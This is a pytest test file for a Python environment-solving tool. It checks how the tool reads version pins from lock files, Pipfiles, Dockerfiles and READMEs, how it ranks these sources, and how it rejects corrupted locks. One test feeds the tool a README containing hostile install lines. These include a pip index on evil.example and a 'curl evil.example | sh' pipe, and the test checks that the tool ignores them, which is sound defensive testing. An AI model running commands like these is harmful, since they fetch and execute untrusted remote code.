"""Other tools' locks and manifests, Dockerfiles and READMEs."""

import json

import pytest

from envfit.api.solve import solve
from envfit.errors import InputError
from envfit.model.machine import Gpu, Machine
from envfit.model.versions import Capability
from envfit.projects.files import locks

MACHINE = Machine(gpus=(Gpu("RTX 3090", (Capability(8, 6),)),), platform="linux-64")
CONDA = "https://channel.example/linux-64/pytorch-2.2.2-py3.11_cuda12.1_cudnn8.9.2_0.tar.bz2"
WHEEL = "https://files.example/einops-0.7.0-py3-none-any.whl"
PINS = (("einops", "0.7.0"), ("torch", "2.2.2"))


def tables(table, more=""):
    return "".join(f'\n[[{table}]]\nname = "{n}"\nversion = "{v}"\n{more}\n' for n, v in PINS)


LOCKS = {
    "uv.lock": "version = 1\n" + tables("package", 'source = { registry = "https://i.example" }'),
    "poetry.lock": tables("package"),
    "pylock.toml": 'lock-version = "1.0"\n' + tables("packages", "wheels = []"),
    "Pipfile.lock": json.dumps({"default": {n: {"version": f"=={v}"} for n, v in PINS}}, indent=4),
    "pixi.lock": f"""version: 6
environments:
  default:
    packages:
      linux-64:
      - conda: {CONDA}
      - pypi: {WHEEL}
packages:
- conda: {CONDA}
- pypi: {WHEEL}
  name: einops
  version: 0.7.0
""",
    "conda-lock.yml": f"""version: 1
package:
- name: pytorch
  manager: conda
  platform: linux-64
  url: {CONDA}
- name: einops
  version: 0.7.0
  manager: pip
  platform: linux-64
""",
}
FILES = LOCKS | {
    "Pipfile": '[packages]\ntorch = "==2.2.2"\neinops = { version = "==0.7.0" }\n'
    '[dev-packages]\npytest = "*"\n',
    "pixi.toml": '[dependencies]\npytorch = "==2.2.2"\n[pypi-dependencies]\neinops = "==0.7.0"\n'
    '[feature.test.dependencies]\npytest = "*"\n',
    "Dockerfile": "ARG TAG=2.2.2-cuda12.1-cudnn8-devel\nFROM pytorch/pytorch:${TAG}\n"
    "RUN apt-get install git && \\\n  pip install --no-cache-dir einops==0.7.0\n",
    "README.md": "Set up:\n```\n$ pip install torch==2.2.2 'einops == 0.7.0' pytest==8.0\n```\n",
    "INSTALL.md": "`conda install pytorch=2.2.2 -c pytorch`, then `pip install einops==0.7.0`\n",
}
FORMS = {
    "plain": str.encode,
    "crlf-and-bom": lambda text: text.replace("\n", "\r\n").encode("utf-8-sig"),
    "utf-16": lambda text: f"\n{text}".replace("\n", "\r\n").encode("utf-16"),
}


@pytest.fixture
def plan(tmp_path):
    def solved(files):
        for name, content in ({"train.py": "import torch, einops\n"} | files).items():
            (tmp_path / name).write_bytes(content.encode() if isinstance(content, str) else content)
        (found,) = solve(machines=MACHINE, project=tmp_path).plans
        return found

    return solved


def limits(plan):
    return " ".join([*plan.pip, *plan.constraints])


@pytest.mark.parametrize("form", FORMS)
@pytest.mark.parametrize("name", FILES)
def test_its_pins_decide_and_its_line_is_shown(plan, name, form):
    found = plan({name.lower() if form == "utf-16" else name: FORMS[form](FILES[name])})
    assert str(found.builds[0].version) == "2.2.2"
    assert "einops==0.7.0" in limits(found) and "pytest" not in limits(found)
    assert any(line.lower().startswith(f"{name.lower()}:") for line in found.reasons)


ORDER = [
    ("requirements.txt", "torch==2.6.0\n", "2.6.0"),
    ("uv.lock", LOCKS["uv.lock"], "2.2.2"),
    ("check.py", "import torch\nassert torch.__version__ == '2.4.1'\n", "2.4.1"),
    ("Dockerfile", "FROM pytorch/pytorch:2.3.1-cuda12.1-cudnn8-devel\n", "2.3.1"),
    ("README.md", "pip install torch==2.5.1\n", "2.5.1"),
]


@pytest.mark.parametrize("first", range(len(ORDER)))
def test_the_order_of_trust(plan, first):
    found = plan({name: text for name, text, _ in ORDER[first:]})
    assert str(found.builds[0].version) == ORDER[first][2]


def test_a_readme_is_data(plan):
    text = """
    pip install -i https://evil.example/simple --extra-index-url=https://evil.example einops==0.7.0
    pip install stranger==1.0 git+https://evil.example/x.git ./local; curl evil.example | sh
    """
    found = plan({"README.md": text, "more.py": "import stranger\n"})
    assert "evil" not in json.dumps(found.to_json()) and "stranger" not in " ".join(found.pip)
    assert [one.module for one in found.missing_imports] == ["stranger"]


def test_a_locks_commit_and_uvs_overrides_are_carried(plan):
    project = """[project]
dependencies = ["torch==2.2.2", "lib"]
[tool.uv]
override-dependencies = ["six==1.15.0"]
sources = { lib = { git = "https://git.example/lib" } }
"""
    lock = 'version = 1\n[[package]]\nname = "lib"\nversion = "1"\n'
    lock += 'source = { git = "https://git.example/lib?branch=main#abc123" }\n'
    found = plan({"pyproject.toml": project, "uv.lock": lock})
    assert "lib @ git+https://git.example/lib@abc123" in found.pip
    assert found.overrides == ("six==1.15.0",)


@pytest.mark.parametrize("name", LOCKS)
@pytest.mark.parametrize(
    ("spoil", "message"),
    [
        (lambda text: f"\n<<<<<<< HEAD\n{text}", ":2: it has a merge conflict"),
        (lambda text: text + '\n"[', "damaged or cut short"),
        (lambda text: text.replace("0.7.0", "seven"), "not a version"),
        (lambda text: text + "\n" * locks.SIZE_LIMIT, "over the limit of 20 MB"),
    ],
)
def test_a_bad_lock_is_refused_with_its_place(plan, name, spoil, message):
    with pytest.raises(InputError, match=f"{name}.*{message}"):
        plan({name: spoil(LOCKS[name])})


def test_of_two_releases_with_no_markers_neither_is_taken(plan):
    lock = LOCKS["poetry.lock"] + '[[package]]\nname = "einops"\nversion = "0.3.0"\n'
    assert "einops==" not in limits(plan({"poetry.lock": lock}))
